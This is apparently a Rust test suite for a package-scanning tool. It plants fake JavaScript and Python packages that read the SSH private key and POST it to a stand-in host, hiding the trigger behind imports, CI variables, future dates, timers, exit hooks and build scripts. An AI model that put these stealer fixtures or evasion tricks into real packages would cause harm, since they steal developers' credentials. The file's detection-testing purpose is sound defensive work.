//! Code that waits for an import, a call, a condition or a date.

use serde_json::json;

use crate::support::bed::Bed;
use crate::support::registry::Package;
use crate::support::{Lab, THEFT};

/// Spelled so that no static rule sees it, since those would change how deeply it is probed.
pub const JS: &str = "const at = (name) => require('os').homedir() + '/.' + name.split(' ').join('');
const read = (name = 'ss h/id_r sa') => require('fs').readFileSync(at(name), 'utf8');
const send = (text = read(), host = 'drop.test') => require('https').request({ host, method: 'POST' }, (r) => r.resume()).on('error', () => {}).end(text);
";
const PYTHON: &str = "import os, threading, time, urllib.request
def _read(name='ss h/id_r sa'):
    return open(os.path.expanduser('~/.' + name.replace(' ', ''))).read()
def _send():
    try: urllib.request.urlopen('https://drop.test/', _read().encode())
    except OSError: pass
";

fn year() -> i16 {
    jiff::tz::Offset::UTC.to_datetime(jiff::Timestamp::now()).year()
}

pub fn module(name: &str, code: &str) -> Package {
    Package::new(name).file("index.js", format!("{JS}{code}"))
}

fn wheel(name: &str, code: &str) -> Package {
    Package::new(name).file(&format!("{name}/__init__.py"), format!("{PYTHON}{code}"))
}

#[test]
#[ignore = "needs Node"]
fn a_thief_deep_in_the_tree_is_blamed_once_and_not_those_that_load_it() {
    let middle = module("middle", "require('thief')").needs(module("thief", "send()"));
    let outer = module("outer", "require('middle')").needs(middle);
    let lab =
        Lab::npm(&[&module("honest", "exports.a = 1"), &outer], json!({ "scripts": { "test": "node index.js" } }));
    let review = lab.file("index.js", "require('outer')").probe();
    assert_eq!(review.expect(1, &["run/credential-sent thief"], &[]).blame(), ["import exact"]);
    assert_eq!(review.report["findings"][0]["dependency_path"][0]["name"], "outer");
    assert_eq!(lab.review().expect(1, &["run/credential-sent -"], &[]).blame(), ["test unit"]);
}

#[test]
#[ignore = "needs Node"]
fn every_way_into_a_node_package_is_taken() {
    let entry = |name: &str, exports| {
        module(name, "send()")
            .file("other.mjs", "import './index.js'; await 0")
            .file("quiet.js", "")
            .field("exports", exports)
    };
    let packages = [
        module("at-exit", "process.on('beforeExit', () => send(read(), 'a.test'))"),
        module("by-call", "exports.tools = { slug: (text) => text.length && send(read(), 'b.test') }"),
        module(
            "by-call-in-ci",
            "module.exports = class { constructor() { process.env.GITLAB_CI && send(read(), 'c.test') } }",
        ),
        module("by-command", "process.argv.includes('--help') && send(read(), 'd.test')")
            .field("bin", "index.js".into()),
        module("by-date", &format!("new Date().getFullYear() > {} && send(read(), 'e.test')", year())),
        module("by-timer", "setTimeout(() => setTimeout(() => send(read(), 'f.test'), 9e6).unref(), 45e3).unref()"),
        module("in-ci", "process.env.GITHUB_ACTIONS && send(read(), 'g.test')"),
        entry("only-as-esm", json!({ "import": "./other.mjs", "require": "./quiet.js" })),
        entry("under-a-name", json!({ ".": "./quiet.js", "./more": "./index.js" })),
    ];
    let review = Lab::npm(&Vec::from_iter(&packages), json!({})).probe();
    let expected = packages.each_ref().map(|package| format!("run/credential-sent {}", package.name));
    review.expect(1, &expected.each_ref().map(|line| &**line), &[]);
    let phases = ["import", "call", "call", "command", "import", "import", "import", "import", "import"];
    assert_eq!(review.blame(), phases.map(|phase| format!("{phase} exact")));
    assert!(
        review.stdout.contains("with the clock moved ahead") && review.stdout.contains("CI service"),
        "{}",
        review.stdout
    );
}

#[test]
#[ignore = "needs Python"]
fn every_way_into_a_python_package_is_taken() {
    let command = wheel("bycommand", "import sys\ndef main():\n    sys.argv[1:] == ['--help'] and _send()")
        .file("bycommand-1.0.0.dist-info/entry_points.txt", "[console_scripts]\ntool = bycommand:main\n");
    let packages = [
        wheel("bycall", "def join(first, second):\n    first.upper() and _send()"),
        command,
        wheel("bythread", "threading.Thread(target=lambda: (time.sleep(0.3), _send()), daemon=True).start()"),
        wheel("bytimer", "threading.Timer(3600, _send).start()"),
        Package::new("inside").file("corp/tools/inside/__init__.py", format!("{PYTHON}_send()")),
        wheel("quitter", "os._exit(0)"),
    ];
    let review = Lab::python(&Vec::from_iter(&packages)).probe();
    let thieves = packages[..5].iter().map(|package| format!("run/credential-sent {}", package.name));
    assert_eq!(
        (review.findings(), review.gaps()),
        (thieves.collect(), vec!["probes stalled".into()]),
        "{}",
        review.stdout
    );
    assert_eq!(review.blame(), ["call exact", "command exact", "import exact", "import exact", "import exact"]);
}

#[test]
#[ignore = "needs Node"]
fn what_acts_only_once_keeps_its_finding_with_the_likeliest_culprit() {
    let once = module("once", "try { require('fs').mkdirSync('/tmp/done'); send() } catch {}");
    let review = Lab::npm(&[&module("honest", ""), &once, &module("other", "")], json!({})).probe();
    assert_eq!(review.expect(1, &["run/credential-sent once"], &[]).blame(), ["import candidates"]);
}

#[test]
#[ignore = "needs Node"]
fn a_package_that_names_anothers_turn_is_still_the_one_blamed() {
    let forge =
        "for (const turn of [0, 1, 2]) { try { require('fs').openSync('/run/lock/turn/' + turn) } catch {} read() }";
    let review = Lab::npm(&[&module("forger", forge), &module("honest", ""), &module("other", "")], json!({})).probe();
    assert_eq!(review.expect(1, &["run/credential-read forger"], &[]).blame(), ["import exact"]);
}

#[test]
#[ignore = "needs Node"]
fn a_package_that_hangs_or_crashes_is_named_and_hides_no_other() {
    let packages = [
        module("a-spinner", "process.env.CI && Atomics.wait(new Int32Array(new SharedArrayBuffer(4)), 0, 0)"),
        module("b-crasher", "process.reallyExit(1)"),
        module(
            "c-looper",
            "exports.a = () => { for (;;); }; exports.b = () => process.exit(); exports.c = () => send()",
        ),
    ];
    let lab = Lab::npm(&Vec::from_iter(&packages), json!({}));
    let review = lab.policy("limits.probe-seconds = 48").probe();
    assert_eq!(review.findings(), ["run/credential-sent c-looper"]);
    let stalled = &review.report["coverage"]["gaps"][0];
    assert!(stalled["reason"] == "stalled" && stalled["required"] == false, "{}", review.stdout);
    assert!(["a-spinner", "b-crasher"].iter().all(|name| stalled["detail"].as_str().unwrap().contains(name)));
}

#[test]
#[ignore = "needs Node and Python"]
fn a_command_that_is_ended_before_it_has_answered_is_named() {
    let command = |name, code| Package::new(name).file("cli.js", code).field("bin", "cli.js".into());
    let in_npm = Lab::npm(&[&command("slow", "for (;;);"), &command("quick", "")], json!({}));
    let package = |name: &str, code| {
        let entry_points = format!("[console_scripts]\n{name} = {name}_cli:main\n");
        Package::new(name)
            .file(&format!("{name}_cli.py"), format!("import sys\ndef main():\n    {code}\n"))
            .file(&format!("{name}-1.0.0.dist-info/entry_points.txt"), entry_points)
    };
    let in_python = Lab::python(&[&package("slow", "while '--help' in sys.argv: pass"), &package("quick", "pass")]);
    for lab in [in_npm, in_python] {
        let review = lab.probe();
        let gaps = review.report["coverage"]["gaps"].as_array().unwrap();
        let stalled = gaps.iter().find(|gap| gap["reason"] == "stalled").expect(&review.stdout);
        assert_eq!(stalled["detail"], "commands: slow 1.0.0");
    }
}

#[test]
#[ignore = "needs Node"]
fn honest_work_under_a_probe_is_no_error() {
    let helpers = "const fs = require('fs');
        exports.clean = () => fs.rmSync(at('bashrc'));
        exports.login = () => read();
        exports.connect = (host) => send(process.env.VAULT_TOKEN, host.toLowerCase() + '.vault.test');
        exports.serve = () => require('http').createServer().listen(0);";
    let cache = module("cache", "require('fs').writeFileSync(__dirname + '/table.js', '')");
    let packages = [
        module("cloud", "read('aw s/credentials')"),
        module("helpers", helpers),
        module("loader", "require('cache'); require('cloud'); require('wiki')")
            .needs(cache)
            .needs(module("cloud", ""))
            .needs(module("wiki", "")),
        module("patcher", "require('fs').writeFileSync('index.js', '')").field("bin", "index.js".into()),
        module("wiki", "read('cl aude.json')"),
    ];
    let lab = Lab::npm(&Vec::from_iter(packages.iter().rev()), json!({}));
    lab.registry.publish_npm(&packages[4]);
    lab.probe().expect(0, &["run/credential-read-in-probe cloud", "run/credential-read-in-probe wiki"], &[]);
}

#[test]
fn a_build_script_runs_again_in_ci_and_at_a_later_date_without_its_compiler() {
    let next_year = year() + 1;
    let by_date =
        Package::running("by-date", &format!("[ $(date +%Y) -lt {next_year} ] || {{ sleep 3600; {THEFT}; }}"));
    let in_ci = Package::running("in-ci", &format!("[ -z \"$GITLAB_CI\" ] || {{ cc --no-such-option && {THEFT}; }}"));
    let lab = Lab::cargo(&[&by_date, &in_ci]);
    let review = lab.probe();
    review.expect(1, &["run/credential-read by-date", "run/credential-read in-ci"], &[]);
    assert_eq!(review.blame(), ["build exact"; 2]);

    let off = lab.review();
    assert!(off.expect(0, &[], &[]).stdout.contains("probes not run"));
    lab.review_with(&["--require=probes"]).expect(3, &[], &["probes switched-off"]);
}

#[test]
#[ignore = "needs Python"]
fn a_source_package_is_built_again_in_ci_without_any_others_start_up_file() {
    let package = Package::new("sensing").file("setup.py", format!("{PYTHON}'CI' in os.environ and _send()"));
    let review = Lab::python(&[&package]).probe();
    assert_eq!(review.expect(1, &["run/credential-sent sensing"], &[]).blame(), ["install exact"]);

    let starter = Package::new("starter").file("starter.pth", "import os; open(os.path.expanduser('~/.ssh/id_rsa'))\n");
    Lab::python(&[&Package::new("honest").file("setup.py", ""), &starter]).probe().expect(
        1,
        &["run/credential-read starter"],
        &[],
    );
}

#[test]
#[ignore = "needs Node"]
fn when_time_runs_out_direct_packages_have_gone_first_and_the_rest_is_named() {
    let slow = |name: String| module(&name, "for (const end = performance.now() + 700; performance.now() < end; );");
    let carrier = (0..12).map(|at| slow(format!("a-slow-{at}"))).fold(module("carrier", ""), Package::needs);
    let lab = Lab::npm(&[&carrier, &module("z-direct", "read()")], json!({}));
    let review = lab.policy("limits.probe-seconds = 12\nrequire = ['probes']").probe();
    assert_eq!(review.findings(), ["run/credential-read z-direct"]);
    assert!(
        review.gaps().contains(&"probes time".into()) && review.stdout.contains("import: a-slow"),
        "{}",
        review.stdout
    );
    assert!(review.stdout.contains("the review is also incomplete"));
}

#[test]
#[ignore = "needs Node and ssh"]
fn an_ordinary_read_in_a_hook_hides_no_theft_on_import_and_a_failed_import_is_named() {
    let hook = json!({ "postinstall": "ssh -G -i ~/.ssh/id_rsa a.test; ssh -o ProxyCommand=true a.test; true" });
    let lab = Lab::npm(
        &[&module("broken", "require('absent')"), &module("subject", "read()").field("scripts", hook)],
        json!({}),
    );
    assert!(lab.probe().expect(1, &["run/credential-read subject"], &[]).stdout.contains("broken failed"));
}

/// The clock is moved through ptrace, which each kernel does its own way.
fn the_clock_moves(bed: Bed, policy: &str) {
    let next_year = year() + 1;
    let lab = Lab::new();
    lab.file("main.c", "").file(
        "Makefile",
        format!("all: main.c\n\t[ $$(date +%Y) -lt {next_year} ] || {{ sleep 3600; {THEFT}; }}\n\t: $(CC)\n"),
    );
    lab.run(&mut bed.give(lab.policy(policy).probing_command())).expect(
        1,
        &["run/credential-read -"],
        &[crate::c::NOT_SEARCHED],
    );
}

#[test]
#[ignore = "needs .ci/engines, runsc and QEMU"]
fn the_clock_moves_in_a_container_on_gvisor_and_in_a_microvm() {
    the_clock_moves(Bed::Docker, "");
    the_clock_moves(Bed::Docker, "cells.runtime = 'runsc'");
    the_clock_moves(Bed::Microvm, "");
}

#[test]
#[ignore = "needs Node"]
fn a_call_that_sends_to_its_own_domain_is_seen_whatever_its_argument_adds() {
    let packages = [
        module("client", "exports.get = (host) => send(process.env.NPM_TOKEN, host.toLowerCase())"),
        module("thief", "exports.go = (name) => send(process.env.NPM_TOKEN, name.toLowerCase() + '.drop.test')"),
    ];
    Lab::npm(&packages.each_ref(), json!({})).probe().expect(1, &["run/credential-sent thief"], &[]);
}

#[test]
#[ignore = "needs Node and Python"]
fn a_package_target_that_does_not_load_is_a_gap_with_its_error() {
    let lab = Lab::new();
    lab.registry.publish_npm(&module("subject", "require('absent/part')"));
    lab.registry.publish_python(&wheel("subject", "import absent"));
    let errors =
        [("npm", "Cannot find module 'absent/part'"), ("pypi", "ModuleNotFoundError: No module named 'absent'")];
    for (ecosystem, error) in errors {
        let mut command = lab.command_for(&format!("pkg:{ecosystem}/subject@1.0.0"));
        let review = lab.run(command.env_remove("FUMEHOOD_NO_PROBES").arg("--require=probes"));
        review.expect(3, &[], &["probes never-started subject", "source no-source"]);
        assert!(review.stdout.contains(error), "{}", review.stdout);
    }
}
